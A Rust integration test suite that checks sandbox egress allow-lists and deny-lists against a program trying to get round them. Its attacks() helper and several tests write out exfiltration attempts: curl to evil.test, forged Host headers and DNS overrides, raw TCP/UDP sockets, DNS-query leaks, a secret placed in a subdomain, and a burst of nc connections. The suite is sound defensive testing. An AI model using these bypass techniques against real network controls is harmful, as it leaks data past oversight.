//! Egress rules against a program that tries to get round them.

use super::{NO_MAINTENANCE, get, proxy_of, switch_policies_off};
use davit_tests::lab::internet::{ECHO_PORT, ELSEWHERE, PUBLIC};
use davit_tests::lab::{Engine, HOST, Registry};
use davit_tests::online::Online;
use davit_tests::stack::{serve, web};
use davit_tests::{assert_mentions, text, until};
use serde_json::{Value, json};

/// Each way out carries the word `leak`, and ends by itself.
fn attacks() -> String {
    let socket = |kind, to: &str, port, payload: &str| {
        let send = format!(
            "s = socket.socket(type=socket.{kind}); s.settimeout(2); s.connect(('{to}', {port})); s.send(b'{payload}')"
        );
        format!("python3 -c \"import socket, time; {send}; time.sleep(0.3)\"")
    };
    let attacks = [
        "curl -m 3 https://evil.test/leak-by-name".into(),
        format!("curl -m 3 http://{ELSEWHERE}/leak-by-address"),
        format!("curl -m 3 -k https://{ELSEWHERE}/leak-by-address-in-tls"),
        format!("curl -m 3 -k --resolve files.test:443:{ELSEWHERE} https://files.test/leak-by-forged-name"),
        format!("curl -m 3 -H 'Host: files.test' http://{ELSEWHERE}/leak-by-forged-host"),
        // This site shares its address with an allowed one.
        format!("curl -m 3 -k --resolve other.test:443:{PUBLIC} https://other.test/leak-to-neighbour"),
        "curl -m 3 http://files.test/ --next -m 3 -H 'Host: other.test' http://files.test/leak-in-second-request"
            .into(),
        socket("SOCK_STREAM", ELSEWHERE, ECHO_PORT, "leak-by-tcp\\n"),
        socket("SOCK_DGRAM", ELSEWHERE, ECHO_PORT, "leak-by-udp"),
        socket("SOCK_DGRAM", "files.test", ECHO_PORT, "leak-by-udp-to-allowed-name"),
        "getent hosts leak-by-dns.evil.test".into(),
        socket("SOCK_DGRAM", ELSEWHERE, 53, r"\0\1\1\0\0\1\0\0\0\0\0\0\x14leak-by-own-resolver\4test\0\0\1\0\1"),
    ];
    format!("({}) >/dev/null 2>&1; true", attacks.join("; "))
}

#[tokio::test]
async fn an_allow_list_holds_against_an_address_a_forged_name_dns_udp_and_ipv6() {
    let Online { internet, stack } = Online::with_settings(&[Engine::Docker26], &[NO_MAINTENANCE]).await;
    let node = &stack.nodes[0];
    // Docker passes look-ups to a resolver on loopback from the node's own network, as it does under systemd-resolved.
    let stub = "mkdir -p /run/systemd/resolve; mv /etc/resolv.conf /run/systemd/resolve; echo nameserver 127.0.0.1 >/etc/resolv.conf";
    node.shell(&format!("{stub}; sysctl -q net.ipv4.conf.all.route_localnet=1")).ok();
    node.shell(&format!("iptables -t nat -A OUTPUT -d 127.0.0.1 -p udp --dport 53 -j DNAT --to {PUBLIC}")).ok();
    node.shell(&format!("iptables -t nat -A POSTROUTING -d {PUBLIC} -j MASQUERADE")).ok();
    let image = stack.registry.push_debian("debian", json!({})).await;
    let network = json!({"egress": "deny", "allow": ["files.test", "*.hf.test", "rebound.test"]});
    let files = json!({"/lab.pem": std::fs::read_to_string(&internet.authority).unwrap()});
    stack.put("a", &json!({"image": image, "network": network, "files": files})).await.succeeded();

    for host in ["files.test", "cdn.hf.test"] {
        internet.put(&format!("{host}/page"), "page\n");
        let both = format!("curl -sS http://{host}/page && curl -sS --cacert /lab.pem https://{host}/page");
        assert_eq!(stack.shell("a", &both).await, "page\npage\n");
    }
    let talk = format!("exec 3<>/dev/tcp/files.test/{ECHO_PORT}; head -1 <&3; echo ping >&3; head -1 <&3");
    assert_eq!(stack.run("a", json!({"command": ["bash", "-c", talk]})).await.expect(200)["stdout"], "hello\nping\n");
    let refusal =
        stack.shell("a", &format!("curl -si http://{ELSEWHERE}/; curl -s http://rebound.test:5000/v2/")).await;
    for part in ["403", "egress_denied", &format!("do not allow {ELSEWHERE}:80"), "do not allow rebound.test:5000"] {
        assert_mentions(&json!(refusal), part);
    }

    stack.shell("a", &attacks()).await;
    // A forged name leads to the real host.
    let forged = [
        format!("HTTP {PUBLIC} files.test/leak-by-forged-name"),
        format!("HTTP {PUBLIC} files.test/leak-by-forged-host"),
    ];
    assert_eq!(internet.heard("leak"), forged);
    assert_eq!(
        stack.shell("a", "grep -c eth0 /proc/net/if_inet6; cat /proc/sys/net/ipv6/conf/eth0/disable_ipv6").await,
        "0\n1\n"
    );
    assert_eq!(
        stack.run("a", json!({"command": "echo 0 >/proc/sys/net/ipv6/conf/eth0/disable_ipv6"})).await.expect(200)["exit_code"],
        2
    );

    switch_policies_off(node);
    stack.shell("a", &attacks()).await;
    let leaked = internet.heard("leak").split_off(forged.len()).join("\n");
    let by_address = ["address", "address-in-tls"].map(|way| format!("{ELSEWHERE}/leak-by-{way}"));
    let by_forgery = ["name", "host"].map(|way| format!("{ELSEWHERE} files.test/leak-by-forged-{way}"));
    let others = ["neighbour", "second-request", "by-tcp", "by-udp\n", "allowed-name", "by-dns", "own-resolver"];
    for way in by_address.iter().chain(&by_forgery).map(String::as_str).chain(others) {
        assert!(leaked.contains(way), "{way} is not in {leaked}");
    }
}

#[tokio::test]
async fn rules_outlast_the_sidecar_the_proxy_and_the_node_and_fail_closed() {
    let mut online = Online::with_settings(&[Engine::Docker26], &[NO_MAINTENANCE]).await;
    for host in ["files.test", "evil.test"] {
        online.internet.put(&format!("{host}/page"), "page\n");
    }
    let both = get(&["http://files.test/page", "http://evil.test/page"]);
    let direct = get(&[&format!("--header Host:evil.test http://{ELSEWHERE}/page")]);
    let command = format!("{{ {direct}; }} >> /tmp/first; {}", serve());
    let spec = web(json!({"command": command, "network": {"egress": "deny", "allow": ["files.test"]}}));
    let sandbox = online.stack.put("a", &spec).await.succeeded();
    online.stack.sidecar.kill();
    let node = &online.stack.nodes[0];
    let (proxy, container) = (proxy_of(node).unwrap(), text(&sandbox["container"]));
    // The lab's servers run on this thread, so the script runs on another.
    let fetch = async |script: &str| {
        let mut command = node.command("docker");
        davit_tests::lab::run_beside(command.args(["exec", container, "sh", "-c", script])).await.ok()
    };
    assert_eq!(fetch(&both).await, "page\nrefused\n");

    node.shell("kill -KILL $(pgrep -x proxy)").ok();
    until("Docker to restart the proxy", async || fetch(&both).await == "page\nrefused\n").await;
    node.cli(&["rm", "--force", &proxy]).ok();
    assert_eq!(fetch(&format!("{both}; {direct}")).await, "refused\n".repeat(3));

    online.stack.redis.expire_leases();
    online.restart_sidecar(&[("DAVIT_MAINTENANCE_INTERVAL", "300ms")]);
    let Online { internet, stack } = &mut online;
    stack.api.next_pass("node_health").await;
    until("a new proxy", async || stack.shell("a", &both).await == "page\nrefused\n").await;
    stack.nodes[0].shell("kill -STOP $(pgrep -x proxy)").ok();
    until("the hung proxy to be restarted", async || stack.nodes[0].shell("pgrep -x -r T proxy; true").ok().is_empty())
        .await;
    stack.nodes[0].shell("iptables -t mangle -F").ok();
    stack.api.next_pass("node_health").await;
    assert_eq!(stack.shell("a", &both).await, "page\nrefused\n");

    stack.sidecar.terminate();
    stack.nodes[0].cut_power().await;
    stack.nodes[0].power_on(&stack.lab).await;
    internet.connect(&stack.nodes[0]);
    online.restart_sidecar(&[NO_MAINTENANCE]);
    let stack = &online.stack;
    stack.watch("a", |sandbox| sandbox["restarts"] == 1 && sandbox["state"] == "ready").await;
    assert_eq!(stack.shell("a", "cat /tmp/first").await, "refused\nrefused\n");
    assert_eq!(online.internet.heard("evil.test"), [""; 0]);

    stack.delete("a").await;
    stack.api.delete("/v1/nodes/n1?wait=60s").await.succeeded();
    assert_eq!(stack.nodes[0].cli(&["ps", "--all", "--quiet"]).ok(), "");
    assert!(!stack.nodes[0].shell("iptables-save").ok().contains(":dv"));
}

#[tokio::test]
async fn a_deny_list_refuses_its_names_at_their_addresses_too_and_refusals_are_reported_at_a_bounded_rate() {
    let Online { internet, stack } =
        Online::with_settings(&[Engine::Docker26], &[("DAVIT_HEARTBEAT_INTERVAL", "2s")]).await;
    for host in ["files.test", "other.test", "evil.test", "cdn.hf.test", ELSEWHERE] {
        internet.put(&format!("{host}/page"), "page\n");
    }
    stack.api.store_secret("token", "hunter2").await;
    let spec = json!({"secrets": {"TOKEN": "token"}, "network": {"deny": ["evil.test", "*.hf.test", "other.test"]}});
    // The sandbox is to run 200 clients at once.
    let memory = json!({"resources": {"cpu": "10m", "memory": "256Mi"}});
    stack.put("a", &davit_tests::stack::with(web(spec), memory)).await.succeeded();
    let (address, forged) =
        (format!("http://{ELSEWHERE}/page"), format!("--header Host:files.test http://{ELSEWHERE}/page"));
    let urls = ["http://files.test/page", "http://other.test/page", "http://$TOKEN.hf.test/page", &address, &forged];
    assert_eq!(stack.shell("a", &get(&urls)).await, "page\nrefused\nrefused\nrefused\npage\n");
    assert_eq!(internet.heard(&format!("HTTP {ELSEWHERE}")), [""; 0]);

    let events = async || stack.api.list("/v1/events?type=sandbox.egress_refused").await;
    let count = |sandbox: &Value| sandbox["refused_connections"].as_u64().unwrap();
    let before = count(&stack.watch("a", |sandbox| count(sandbox) >= 3).await);
    let reasons =
        json!(Vec::from_iter(events().await.iter().map(|event| text(&event["reason"]).to_owned())).join(", "));
    for part in ["other.test (", "[secret].hf.test (", &format!("{ELSEWHERE}:80 (1)")] {
        assert_mentions(&reasons, part);
    }
    assert!(!text(&reasons).contains("hunter2"));

    stack
        .shell("a", &format!("for port in $(seq 1000 1199); do echo | nc {ELSEWHERE} $port & done 2>/dev/null; wait"))
        .await;
    stack.watch("a", |sandbox| count(sandbox) >= before + 200).await;
    let events = events().await;
    assert!(events.len() < 20 && events.iter().any(|event| text(&event["reason"]).ends_with(" more")), "{events:#?}");
}

#[tokio::test]
async fn rules_hold_on_docker_20_and_a_range_needs_no_proxy_to_pass() {
    let Online { internet, stack } = Online::with_settings(&[Engine::Docker20], &[NO_MAINTENANCE]).await;
    for host in [PUBLIC, ELSEWHERE] {
        internet.put(&format!("{host}/page"), "page\n");
    }
    let network = json!({"egress": "deny", "allow": ["203.0.113.0/24"], "deny": [ELSEWHERE]});
    stack.put("a", &json!({"image": Registry::image("web:1"), "network": network})).await.succeeded();
    let urls = [format!("http://{PUBLIC}/page"), format!("http://{ELSEWHERE}/page"), format!("http://{HOST}:5000/v2/")];
    let script = get(&urls.each_ref().map(String::as_str));
    assert_eq!(stack.shell("a", &script).await, "page\nrefused\nrefused\n");
    stack.nodes[0].cli(&["rm", "--force", &proxy_of(&stack.nodes[0]).unwrap()]).ok();
    assert_eq!(stack.shell("a", &script).await, "page\nrefused\nrefused\n");
}
